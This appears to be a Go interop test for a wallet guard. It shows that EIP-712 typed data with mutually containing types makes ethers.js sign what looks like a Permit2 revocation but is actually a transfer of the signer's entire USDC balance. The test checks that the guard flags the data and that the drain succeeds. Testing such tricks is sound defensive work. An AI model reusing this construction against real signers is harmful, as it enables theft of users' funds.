//go:build interop

package interop

import (
	"maps"
	"math/big"
	"testing"
	"time"

	"github.com/ethereum/go-ethereum/accounts/abi"
	"github.com/ethereum/go-ethereum/common"
)

// ethers signs the one type that no other contains, and looks for cycles only below that. So two types that contain
// each other and the primary type make it sign a third, which has nothing to do with the primary one.
func TestNoCycleOfTypesHidesATransfer(t *testing.T) {
	m := onMainnet(t)
	agent := m.newCappedWallet(100)
	m.send(agent.Account, approve(usdc, permit2, abi.MaxUint256))
	m.startGuard(shared.url, neverPolls)
	balance := m.number(call(usdc, "balanceOf(address)", agent.Address))
	deadline := m.after(10 * time.Minute)

	revocation, _ := permitSingle(usdc, relayer.Address, new(big.Int), deadline, deadline)
	message := permit2TransferMessage(relayer.Address, balance, 0, deadline)
	maps.Copy(message, revocation["message"].(object))
	data := typedData(permit2Domain, message,
		"PermitSingle(PermitDetails details,address spender,uint256 sigDeadline)", permitDetails,
		"Hen(PermitSingle permit,Egg egg)", "Egg(Hen hen)",
		"PermitTransferFrom(TokenPermissions permitted,address spender,uint256 nonce,uint256 deadline)", tokenPermissionsStruct)
	agent.expectAmbiguous(data, "contains itself")

	// What ethers makes of it does take the whole balance.
	signature := sign(agent.Account, viem[common.Hash](m, "hashAsEthers", data))
	m.send(relayer, call(permit2, "permitTransferFrom(((address,uint256),uint256,uint256),(address,uint256),address,bytes)",
		list{list{usdc, balance}, 0, deadline}, list{relayer.Address, balance}, agent.Address, signature))
	if left := m.number(call(usdc, "balanceOf(address)", agent.Address)); left.Sign() != 0 {
		t.Errorf("the transfer has left %s of %s", left, balance)
	}
}
